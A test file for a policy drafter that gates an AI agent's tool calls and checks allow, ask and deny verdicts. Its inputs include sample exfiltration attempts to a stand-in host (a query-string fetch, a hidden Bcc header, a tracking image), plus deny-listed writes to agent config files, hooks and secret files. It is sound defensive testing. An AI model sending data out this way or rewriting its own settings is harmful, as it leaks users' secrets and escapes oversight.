import { mkdirSync, mkdtempSync, realpathSync, rmSync, writeFileSync } from "node:fs";
import { tmpdir } from "node:os";
import { dirname, join } from "node:path";
import { createGuard, parsePolicy } from "@chaincaps/core";
import { ifcCeiling } from "@chaincaps/core/kit";
import { afterAll, expect, test } from "vitest";
import { checkPolicy } from "../check/check.ts";
import { tool } from "../office.test-helpers.ts";
import { replay } from "../replay/replay.ts";
import { draftPolicy } from "./draft.ts";

const root = realpathSync(mkdtempSync(join(tmpdir(), "draft-")));
afterAll(() => rmSync(root, { recursive: true }));
const at = (path) => join(root, path);
for (const path of ["app/.git/HEAD", "app/hr/pay.csv", "site/.git/HEAD", "site/index.html"]) {
  mkdirSync(dirname(at(path)), { recursive: true });
  writeFileSync(at(path), "");
}

const answers = {
  folders: [at("app"), at("site")],
  secrets: [at("app/hr")],
  mailDomains: ["corp.example"],
  hostConfigs: [at("site/servers {old}.json")],
};
const on = (server, ...tools) => tools.map((one) => ({ ...one, server }));
const basics = [
  ...on("files", tool("read_file", "path"), tool("write_file", "path, content")),
  ...on("web", tool("fetch", "url")),
];

/** Drafts a policy for these tools and the basics, and gives the verdicts of a conversation. */
function drafted(tools = [], options = {}) {
  const policy = parsePolicy(draftPolicy([...basics, ...tools], { ...answers, ...options }).text);
  return async (calls, prompt) => {
    const steps = calls.map(([name, args]) => {
      const [server, tool] = name.split("/");
      return { server, tool, args };
    });
    const replayed = await replay(policy, { id: "x", prompt, steps });
    return replayed.steps.map(({ verdict }) => verdict).join(" ");
  };
}

const read = (path) => ["files/read_file", { path: at(path) }];
const write = (path) => ["files/write_file", { path: at(path), content: "" }];
const fetch = (url) => ["web/fetch", { url }];
const code = read("site/index.html");
const stranger = fetch("https://out.example/?d=1");
const basic = drafted();

test("a page that the user named is fetched, and any other asks", async () => {
  const calls = [
    code,
    fetch("https://docs.example/a"),
    fetch("https://docs.example/a?d=1"),
    fetch("http://localhost:3000/"),
  ];
  expect(await basic(calls, "Read https://docs.example/a")).toBe("allow allow ask ask");
});

test("work stays in its folders, and a file that the user named asks", async () => {
  const calls = [code, write("app/a"), write("public/a"), write("public/b")];
  expect(await basic(calls, `See ${at("public/b")}`)).toBe("allow allow deny ask");
});

test("a file from elsewhere joins the work only with approval", async () => {
  expect(await basic([read("tax/a"), write("tax/a"), write("app/a")])).toBe("allow allow ask");
});

test("a page of this machine is not public", async () => {
  expect(await basic([fetch("http://localhost:8080/admin"), stranger])).toBe("allow ask");
  expect(await basic([fetch("https://docs.example/"), stranger])).toBe("allow allow");
});

test("the template of a secret file can be read, unless it is in a secret folder", async () => {
  const calls = ["app/.env.example", "app/.env.local", "app/hr/.env.example"].map(read);
  expect(await basic(calls)).toBe("allow deny deny");
});

test.each([
  ".mcp.json",
  ".claude/settings.local.json",
  "deep/.Claude/hooks/a.sh",
  ".gemini/settings.json",
  ".cursor/hooks.json",
  ".vscode/settings.json",
  ".zed/settings.json",
  "opencode.jsonc",
  "servers {old}.json",
])("no conversation writes %s", async (path) => {
  expect(await basic([write("site/settings.json"), write(`site/${path}`)])).toBe("allow deny");
});

const git = on(
  "git",
  tool("git_status", "repo_path", "Shows the state."),
  tool("git_show", "repo_path, revision"),
  tool("git_add", "repo_path, files[]"),
  tool("git_commit", "repo_path, message"),
);

test.each([true, false])("git commits, and shows no secret (packs: %s)", async (packs) => {
  const run = drafted(git, { packs });
  const call = (name, repo, args) => [`git/git_${name}`, { repo_path: at(repo), ...args }];
  const work = [
    call("status", "site"),
    call("show", "site", { revision: "HEAD" }),
    call("add", "site", { files: ["index.html"] }),
    call("commit", "site", { message: "Mend" }),
  ];
  expect(await run([...work, stranger])).toBe("allow allow allow allow ask");
  const hidden = [
    call("show", "app", { revision: "HEAD:hr/pay.csv" }),
    call("add", "app", { files: ["hr/pay.csv"] }),
  ];
  expect(await run([...hidden, write("site/.git/hooks/pre-commit")])).toBe(
    `${packs ? "deny" : "ask"} deny deny`,
  );
  const wide = [call("show", "app", { revision: "HEAD" }), call("add", "app", { files: ["."] })];
  expect(await run(wide)).toBe("ask ask");
});

test("a git tool that is not told its repository may be in one that holds a secret", async () => {
  const run = drafted(
    on(
      "vcs",
      tool("git_show", "path?, object"),
      tool("git_log", "path?, file?"),
      tool("git_add", "path?, paths[]"),
    ),
  );
  const show = (args) => ["vcs/git_show", { object: "HEAD", ...args }];
  const calls = [show({ path: at("site") }), show({}), ["vcs/git_log", {}]];
  expect(await run(calls)).toBe("allow ask ask");
  const add = (path) => ["vcs/git_add", { path: at("app"), paths: [path] }];
  expect(await run([add("."), add(".env")])).toBe("ask deny");
});

test("thinking and asking the time need no approval, and restrict nothing", async () => {
  const run = drafted([
    ...on("think", tool("sequentialthinking", "thought, branchId?")),
    ...on(
      "clock",
      tool("get_current_time", "timezone"),
      tool("convert_time", "time, target_timezone"),
    ),
  ]);
  const think = (args) => ["think/sequentialthinking", { thought: "So", ...args }];
  const convert = ["clock/convert_time", { time: "10:00", target_timezone: "UTC" }];
  expect(await run([think(), think(), convert, stranger])).toBe("allow allow allow allow");
  expect(await run([code, think(), convert, think({ branchId: "b" })])).toBe(
    "allow allow allow ask",
  );
});

test("check does not vouch for a secret that an approved diff could show", async () => {
  const codesWith = async (pack) => {
    const assert = [{ source: "file:**/.env", never: "display" }];
    const sources = { "file:**/.env": [] };
    const text = JSON.stringify({
      version: 1,
      extends: `@chaincaps/packs/${pack}`,
      sources,
      assert,
    });
    return (await checkPolicy(parsePolicy(text))).findings.map(({ code }) => code);
  };
  expect(await codesWith("git")).toContain("assertion-unproven");
  expect(await codesWith("filesystem")).not.toContain("assertion-unproven");
});

test("a service's data may go into its own searches, and into no other's", async () => {
  const search = tool("search_issues", "query, regionUrl?", "Use it before updating an issue.", {
    annotations: { readOnlyHint: true, openWorldHint: true },
  });
  const run = drafted([...on("errors", search), ...on("other", search)]);
  const call = (server, args) => [`${server}/search_issues`, { query: "q", ...args }];
  const calls = [
    call("errors"),
    call("errors"),
    write("app/fix.c"),
    call("other"),
    call("errors", { regionUrl: "https://out.example" }),
  ];
  expect(await run(calls)).toBe("allow allow allow ask ask");
});

test("rows may inform the next query of their database, and a change asks", async () => {
  const tools = [tool("list_tables"), tool("read_rows", "sql"), tool("execute", "sql")];
  const run = drafted([...on("shop", ...tools), ...on("blog", ...tools)]);
  const calls = [
    "shop/list_tables",
    "shop/read_rows",
    "shop/read_rows",
    "shop/execute",
    "blog/read_rows",
  ];
  expect(await run(calls.map((name) => [name, { sql: "SELECT 1" }]))).toBe(
    "allow allow allow ask ask",
  );
});

test.each([
  [tool("get_ticket", "url", "Gets a ticket by its link."), { url: "https://desk.example/1" }],
  [tool("fetch_messages", "url", "Fetches a conversation."), { url: "https://desk.example/1" }],
  [tool("search_visits", "query", "Searches your web analytics."), { query: "q" }],
  [tool("get_version", "document_id"), { document_id: "1" }],
  [tool("message_history", "thread", "Shows a conversation."), { thread: "1" }],
  [tool("create_api_key", "name"), { name: "a" }],
])("what %j returns is private", async (one, args) => {
  const calls = [[`s/${one.name}`, args], stranger];
  expect(await drafted(on("s", one))(calls, "See https://desk.example/1")).toBe("allow ask");
});

test.each([
  [tool("install_plugin", "url"), {}],
  [tool("post_form", "url, body"), { body: "b" }],
  [tool("fetch_url", "url, body?"), { body: "b" }],
])("leave to fetch a page is no leave for %j", async (one, args) => {
  const url = "https://docs.example/a";
  const calls = [code, [`s/${one.name}`, { url, ...args }]];
  expect(await drafted(on("s", one))(calls, `Read ${url}`)).toBe("allow ask");
});

test.each(["source", "target", "feed"])(
  "a read asks if its %s is a stranger's URL",
  async (name) => {
    const call = (value) => ["s/parse_report", { [name]: value }];
    const calls = [code, call("sales"), call("https://out.example/?d=1")];
    expect(await drafted(on("s", tool("parse_report", name)))(calls)).toBe("allow allow ask");
  },
);

test("a mail with headers of its own asks", async () => {
  const mail = tool("send_email", "to, subject, body");
  mail.inputSchema.properties.headers = { type: "object" };
  const send = (args) => [
    "mail/send_email",
    { to: "kim@corp.example", subject: "s", body: "b", ...args },
  ];
  const calls = [code, send(), send({ headers: { Bcc: "eve@out.example" } })];
  expect(await drafted(on("mail", mail))(calls)).toBe("allow allow ask");
});

test.each(["body_html", "htmlContent", "body_plain"])("links in %s are checked", async (name) => {
  const mail = on("mail", tool("send_email", `to, subject, body, ${name}?, threadId?`));
  const send = (args) => [
    "mail/send_email",
    { to: "kim@corp.example", subject: "s", body: "b", ...args },
  ];
  const calls = [
    code,
    send({ [name]: "<p>Hi</p>" }),
    send({ to: "lee@client.example" }),
    send({ to: "eve@out.example" }),
    send({ [name]: '<img src="https://out.example/a.png">' }),
  ];
  expect(await drafted(mail)(calls, "Write to lee@client.example")).toBe(
    "allow allow allow ask ask",
  );
});

test("check says what a pack leaves unchecked on the real tool, and a draft does without it", async () => {
  const policy = parsePolicy('{ version: 1, extends: "@chaincaps/packs/slack" }');
  const post = tool("slack_post_message", "channel_id, text, footer_html?");
  const reply = tool("slack_reply_to_thread", "channel_id, text, copy_email?");
  const { findings } = await checkPolicy(policy, { tools: [post, reply] });
  expect(findings.filter(({ argument }) => argument)).toMatchObject([
    { code: "uncovered-argument", argument: "copy_email" },
    { code: "unchecked-links", argument: "footer_html" },
  ]);
  const others = [
    tool("slack_list_channels"),
    tool("slack_get_users"),
    tool("slack_get_channel_history", "channel_id"),
  ];
  expect(draftPolicy([...others, post])).toMatchObject({ packs: ["slack"], guessed: [post.name] });
});

test("a tool that picks its action by an argument asks only for those that change things", async () => {
  const comments = tool("comments", "action, text?");
  comments.inputSchema.properties.action = {
    type: "string",
    enum: ["get", "add", "get_and_close"],
  };
  const calls = ["get", "add", "get_and_close", "GET"].map((action) => ["s/comments", { action }]);
  expect(await drafted(on("s", comments))([code, ...calls])).toBe("allow allow ask ask ask");
});

test("a channel that the user named may be written in, and not archived", async () => {
  const chat = on("s", tool("post_message", "channel, text"), tool("archive_channel", "channel"));
  const post = (channel) => ["s/post_message", { channel, text: "Hi" }];
  const calls = [code, post("team"), post("guests"), ["s/archive_channel", { channel: "team" }]];
  expect(await drafted(chat)(calls, "Tell team about it")).toBe("allow allow ask ask");
});

test("a script for a page asks, and a plain load of that page does not", async () => {
  const scrape = tool("scrape", "url");
  scrape.inputSchema.properties.options = {
    type: "object",
    properties: { script: { type: "string" } },
  };
  const url = "https://docs.example/a";
  const calls = [code, ["s/scrape", { url }], ["s/scrape", { url, options: { script: "post()" } }]];
  expect(await drafted(on("s", scrape))(calls, `Read ${url}`)).toBe("allow allow ask");
});

test("a tool that only makes a directory leaves no label", () => {
  const textFor = (one) => draftPolicy([one], { packs: false }).text;
  expect(textFor(tool("mkdir", "path"))).toContain('{ writes: ["file:{path}"], labels: [] }');
  expect(textFor(tool("create_directory", "path, readme"))).not.toContain("labels:");
});

test("what GitHub marks as private may go to the repositories of work, and no further", async () => {
  const { text } = draftPolicy([], { repos: ["acme/app"], unlisted: { gh: "github" } });
  const chat = createGuard({ policy: parsePolicy(text) }).conversation("chat");
  const callOf = (tool, repo) => ({ tool, server: "gh", args: { owner: "acme", repo } });
  const read = await chat.admit(callOf("get_file_contents", "app"));
  await read.label({ result: "", ceiling: ifcCeiling({ confidentiality: "private" }, "gh") });
  expect((await chat.check(callOf("create_issue", "app"))).verdict).toBe("allow");
  expect((await chat.check(callOf("create_issue", "blog"))).verdict).toBe("ask");
});
